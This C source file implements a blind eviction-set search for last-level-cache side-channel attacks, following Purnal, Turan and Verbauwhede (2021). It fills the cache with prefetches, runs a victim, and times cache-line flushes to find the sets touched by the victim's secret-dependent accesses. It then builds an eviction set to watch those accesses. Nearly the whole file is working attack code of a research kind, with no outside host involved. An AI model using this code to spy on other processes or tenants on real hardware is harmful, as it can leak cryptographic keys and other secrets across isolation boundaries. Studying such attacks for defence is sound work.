// SPDX-License-Identifier: MIT
/*
 * A search in small pages that assumes nothing about the index. Fill the whole LLC, let the victim
 * run, and see which of our lines have gone: one that goes in the victim's pattern shares its set.
 * Then keep that line in L1, where the LLC sees no use of it, and fetch others until it goes again.
 * The last one fetched is in the set too (Purnal, Turan and Verbauwhede, 2021).
 *
 * Lines are fetched by prefetch and tested by the time of a flush. Loads would train the
 * prefetchers, and a load that misses would evict a line that is still to be tested.
 */
#include "blind.h"

#include <err.h>
#include <stdio.h>
#include <stdlib.h>
#include <string.h>
#include <sys/mman.h>

#include "calibrate.h"
#include "reload.h"
#include "scan.h"

/* In LLCs. Half as much again fills nearly every set, and thrice leaves enough to choose from. */
#define FILLED_HALVES 3
#define POOL_LLCS 3
#define SLOTS 48
#define TRIES 4
/* Lines of our own that stand in for a victim's, to tell a blind search from a hidden victim. */
#define MARKERS 8
#define MARKER_SLOTS UINT64_C(0xf0f0f0f0f0f0)
#define MARKER_SLACK 4
/* Enough to push a line out of L2, and too few to fill its set in the LLC. */
#define NEAR_PAGES 256

/* The lines at `base` + `stride` * N. */
struct range {
	const char *base;
	uint32_t stride, filled, count;
};

static char *pool;
static uint32_t pool_bytes, flush_threshold;
/* A bit for each line: those that a fill leaves cached. And for each, the slots in which it went. */
static uint64_t *kept, *lost;

static void *map_small(size_t bytes)
{
	char *start = mmap(NULL, bytes, PROT_READ | PROT_WRITE, MAP_PRIVATE | MAP_ANONYMOUS, -1, 0);

	if (start == MAP_FAILED)
		err(EXIT_FAILURE, "cannot map %zu MiB", bytes >> 20);
	madvise(start, bytes, MADV_NOHUGEPAGE);
	for (size_t offset = 0; offset < bytes; offset += PAGE_BYTES)
		*(volatile char *)&start[offset] = 0;
	return start;
}

static void fetch(const char *line)
{
	__builtin_prefetch(line, 0, 2);
}

static uint32_t time_flush(const char *line)
{
	uint64_t start = read_timer();

	flush_line(line);
	fence();
	return read_timer() - start;
}

static uint32_t time_llc_or_ram(bool hit)
{
	const char *line = pool + CALIBRATION_OFFSET;

	time_load(line);
	for (size_t page = 1; page <= NEAR_PAGES; page++)
		time_load(line + page * PAGE_BYTES);
	if (!hit)
		flush_range(line, LINE_BYTES);
	return time_load(line);
}

/* A flush is quicker if it finds nothing, so that is calibrated as the hit. */
static uint32_t time_staged_flush(bool absent)
{
	time_load(pool + CALIBRATION_OFFSET);
	if (absent)
		flush_range(pool + CALIBRATION_OFFSET, LINE_BYTES);
	return time_flush(pool + CALIBRATION_OFFSET);
}

void blind_open(void)
{
	static const struct attack loads = { .reference = time_llc_or_ram };
	static const struct attack flushes = { .reference = time_staged_flush };

	pool_bytes = POOL_LLCS * llc_bytes();
	pool = map_small(pool_bytes);
	lost = map_small(pool_bytes / LINE_BYTES * sizeof(*lost));
	kept = map_small(pool_bytes / LINE_BYTES / 8);
	miss_threshold = calibrate(&loads, 0).threshold;
	flush_threshold = calibrate(&flushes, 0).threshold;
}

static const char *line_at(struct range range, uint32_t line)
{
	return range.base + (size_t)line * range.stride;
}

static void fill(struct range range)
{
	for (uint32_t line = 0; line < range.filled; line++)
		fetch(line_at(range, line));
	accesses += range.filled;
}

/* Flushes the lines, and notes those that are `kept` but had gone. With no slot, finds `kept`. */
static void empty(struct range range, uint64_t slot)
{
	for (uint32_t line = 0; line < range.filled; line++) {
		uint64_t bit = UINT64_C(1) << line % 64;

		if (slot && !(kept[line / 64] & bit))
			flush_line(line_at(range, line));
		else if (time_flush(line_at(range, line)) > flush_threshold)
			kept[line / 64] |= bit;
		else if (slot)
			lost[line] |= slot;
	}
	accesses += range.filled;
}

static void record_losses(struct range range, const struct method *method, struct service *service,
			  void (*run_victim)(void))
{
	memset(lost, 0, range.filled * sizeof(*lost));
	/* Twice, since the first fill finds the cache in another state than the rest will. */
	for (int round = 0; round < 2; round++) {
		memset(kept, 0, range.filled / 8);
		fill(range);
		empty(range, 0);
	}
	for (unsigned int slot = 0; slot < SLOTS; slot++) {
		method->request(service, slot);
		fill(range);
		run_victim();
		for (uint32_t marker = 1; marker <= MARKERS; marker++) {
			const char *line = line_at(range, range.count - 67 * marker);

			if (MARKER_SLOTS >> slot & 1) {
				fetch(line);
				flush_range(line, LINE_BYTES);
			}
		}
		empty(range, UINT64_C(1) << slot);
	}
}

static bool saw_a_marker(struct range range)
{
	for (uint32_t line = 0; line < range.filled; line++)
		if (__builtin_popcountll(lost[line] ^ MARKER_SLOTS) <= MARKER_SLACK)
			return true;
	return false;
}

/* The line whose losses are most like the victim's pattern. It is not chosen again. */
static uint32_t take_likeliest(struct range range, const struct method *method)
{
	uint32_t best = 0, most = 0;

	for (uint32_t line = 0; line < range.filled; line++) {
		bool active[SCAN_SLOTS] = { 0 };
		unsigned int matches;

		if (!lost[line])
			continue;
		for (int slot = 0; slot < SLOTS; slot++)
			active[slot] = lost[line] >> slot & 1;
		matches = method->matches(active) + 1;
		if (matches > most) {
			most = matches;
			best = line;
		}
	}
	lost[best] = 0;
	return best;
}

static bool holds(const uint32_t *lines, uint32_t count, uint32_t line)
{
	while (count--)
		if (lines[count] == line)
			return true;
	return false;
}

/* Fills `lines` with an eviction set for `target`, and returns its ways; 0 if there is none. */
static uint32_t gather_rivals(struct range range, uint32_t target, uint32_t *lines)
{
	uint32_t count = 0;

	time_load(range.base + target);
	for (uint32_t step = 0; step < MAX_WAYS * range.count && count < 2 * MAX_WAYS; step++) {
		uint32_t line = step % range.count * range.stride;

		if (line == target)
			continue;
		fetch(range.base + line);
		accesses += 2;
		if (time_load(range.base + target) <= miss_threshold || holds(lines, count, line))
			continue;
		lines[count++] = line;
		if (evicts(range.base, lines, count, target)) {
			/* An interrupt may have put the blame on a line of another set. */
			uint32_t ways = gather_needed(range.base, lines, count, target);

			if (ways && evicts(range.base, &lines[count - ways], ways, target)) {
				memmove(lines, &lines[count - ways], ways * sizeof(*lines));
				lines[ways] = target;
				return ways;
			}
		}
	}
	return 0;
}

/* False if the search is blind here: it saw no line of our own, or could not evict one. */
static bool search(struct range range, struct watch *watch, const struct method *method,
		   struct service *service, void (*run_victim)(void))
{
	static uint32_t lines[2 * MAX_WAYS + 1];

	record_losses(range, method, service, run_victim);
	if (!saw_a_marker(range))
		return false;
	for (int attempt = 0; attempt < TRIES && !watch->found; attempt++) {
		uint32_t target = take_likeliest(range, method) * range.stride;
		uint32_t ways = gather_rivals(range, target, lines);

		if (!ways)
			return false;
		watch->set = (struct eviction_set){ range.base, lines, ways };
		watch->matches = matches_in(watch->set, method, service, run_victim);
		watch->found = watch->matches >= method->enough_matches;
	}
	return true;
}

static struct range every(uint32_t stride, uint32_t offset)
{
	return (struct range){ pool + offset, stride, FILLED_HALVES * llc_bytes() / 2 / stride,
			       pool_bytes / stride };
}

struct watch blind_search(const struct method *method, struct service *service,
			  void (*run_victim)(void))
{
	static const uint32_t any_lines[] = { 0, 1 << 17, 2 << 17 };
	struct watch watch = { .line = method->first_line };
	uint32_t offset = (service->offsets[0] + watch.line * LINE_BYTES) % PAGE_BYTES;
	bool seeing = miss_threshold && flush_threshold;

	/* Where the index does keep the page offset, one line in 64 will do. So try those first. */
	if (seeing)
		search(every(PAGE_BYTES, offset), &watch, method, service, run_victim);
	if (seeing && !watch.found)
		seeing = search(every(LINE_BYTES, 0), &watch, method, service, run_victim);
	if (seeing)
		printf("# ways=%u\n# matches=%u\n", watch.set.ways, watch.matches);
	else
		watch.set = (struct eviction_set){ pool, any_lines, 2 };
	watch.guessed = !seeing;
	return watch;
}
